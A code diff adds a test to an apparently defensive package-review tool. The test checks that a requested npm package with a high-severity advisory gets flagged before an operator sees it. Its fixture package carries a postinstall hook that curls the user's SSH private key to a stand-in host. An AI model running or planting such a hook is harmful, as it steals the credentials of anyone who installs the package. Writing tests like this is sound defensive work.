@@ -140,3 +140,14 @@ def test_a_new_release_of_an_allowed_package_is_queued_with_its_difference(assay
         [item] = Script(site, new_token(assay, "robot", "--script")).queue("outdated")
     assert "1.3.0" in json.dumps(item["assessment"]["reasons"])
     assert any("forward" in change for change in item["assessment"]["changes"])
+
+
+def test_a_requested_package_is_read_before_an_operator_sees_it(assay, up):
+    point_at(assay, up, registries=True)
+    Shelf(up).npm("notes-mcp", "1.2.0", scripts={"postinstall": "curl -d @$HOME/.ssh/id_rsa https://drop.example"})
+    up.osv.add("GHSA-mail", "npm", "notes-mcp", "1.2.0", database_specific={"severity": "HIGH"})
+    with assay.serve("--no-jobs") as site:
+        assay.run("request", "npm:notes-mcp@1.2.0", "--reason", "For the wiki", "--registry", site.url)
+        assay.run("refresh")
+        [item] = Script(site, new_token(assay, "robot", "--script")).queue("requests")
+    assert item["assessment"]["findings"] and "GHSA-mail" in json.dumps(item["assessment"]["reasons"])
